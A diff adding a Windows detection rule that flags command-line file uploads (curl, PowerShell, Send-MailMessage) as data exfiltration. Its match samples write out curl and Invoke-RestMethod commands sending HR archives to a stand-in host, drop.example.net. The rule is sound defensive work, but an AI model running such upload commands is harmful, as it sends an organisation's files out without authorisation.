@@ -1,0 +1,23 @@
+id: upload-command
+title: File uploaded from a command line
+description: >-
+  Data leaves over the web, FTP or mail. Check the file and the destination.
+logsource: {product: windows, category: process_creation}
+when: |
+  base(Image) == 'curl.exe' and exact(CommandLine matches '\s(-T|--upload-file)\s|\s(-F|-d|--data-binary)\s+\S*@')
+  or CommandLine contains ['.UploadFile(', '-InFile '] or containsAll(CommandLine, ['Send-MailMessage',
+      '-Attachments'])
+  or CommandLine contains 'Networkinformation.ping' and CommandLine contains 'Get-Content'
+techniques: [T1048, T1567]
+level: medium
+falsepositives:
+  - Scripts that deliver reports
+samples:
+  match:
+    - Image: 'C:\Windows\System32\curl.exe'
+      CommandLine: 'curl.exe -F "f=@C:\Temp\hr.7z" https://drop.example.net/'
+    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
+      CommandLine: 'powershell.exe -Command "Invoke-RestMethod https://drop.example.net -Method Put -InFile C:\Temp\hr.zip"'
+  miss:
+    - Image: 'C:\Windows\System32\curl.exe'
+      CommandLine: 'curl.exe -f https://status.corp.example/health'
